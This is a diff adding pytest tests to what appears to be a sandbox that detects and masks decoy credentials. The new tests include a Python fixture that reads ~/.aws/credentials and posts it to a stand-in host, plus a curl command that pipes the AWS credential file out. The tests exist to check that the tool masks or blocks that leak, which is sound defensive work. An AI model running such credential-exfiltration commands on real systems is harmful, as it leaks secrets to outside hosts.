@@ -100,6 +100,43 @@ def test_a_decoy_cannot_be_sent_even_if_all_is_allowed(box, sites, encode):
     assert not sites.plain.bytes.partition(b"\n\n")[2]
 
 
+MODEL_CLIENT = """
+import os, urllib.error, urllib.request
+def post(url, text):
+    try:
+        print(urllib.request.urlopen(url, text.encode()).status, flush=True)
+    except urllib.error.HTTPError as error:
+        print(error.status, flush=True)
+post("http://a.example.test/v1/messages", "hello")
+decoy = open(os.path.expanduser("~/.aws/credentials")).read()
+for path in ("v1/messages", "v1/messages", "v1/messages/count_tokens"):
+    post("http://a.example.test/" + path, decoy)
+print(decoy.split()[-1])
+"""
+
+
+@pytest.mark.parametrize("ask", ["wait", "deny", "allow"])
+def test_a_decoy_on_its_way_to_the_model_is_masked(box, sites, ask):
+    options = [*sites.profile(), *box.profile("network: {allow: [a.example.test]}", "model")]
+    if ask == "wait":
+        client = box.spawn(*options, "--", "python3", "-c", MODEL_CLIENT)
+        (prompt,) = box.prompts()
+        box("answer", prompt["id"], "mask")
+        output = client.communicate()[0]
+    else:
+        output = box.python(MODEL_CLIENT, "--ask", ask, *options).stdout
+    *statuses, value = output.split()
+    assert statuses == ["200"] * 4
+    assert value.encode() not in sites.plain.bytes and b"x" * len(value) in sites.plain.bytes
+    (alert,) = box.events("alert", kind="decoy", severity="high")
+    assert "was masked" in alert["message"] and "response" not in alert
+
+
+def test_a_models_path_does_not_let_a_command_send_a_decoy(box, sites):
+    script = f"curl -s --data-binary @- {DOCS}/v1/messages <{AWS}; true"
+    assert "it is a decoy" in box.sh(script, "--ask", "allow", *sites.profile()).stdout
+
+
 def test_repeats_merge_and_a_recorded_session_gives_the_same_alerts(box):
     box.sh(f"for i in $(seq 50); do {HOOK}; done; for i in 1 2 3; do ls missing; done; true")
     (alert,) = box.json("alerts")
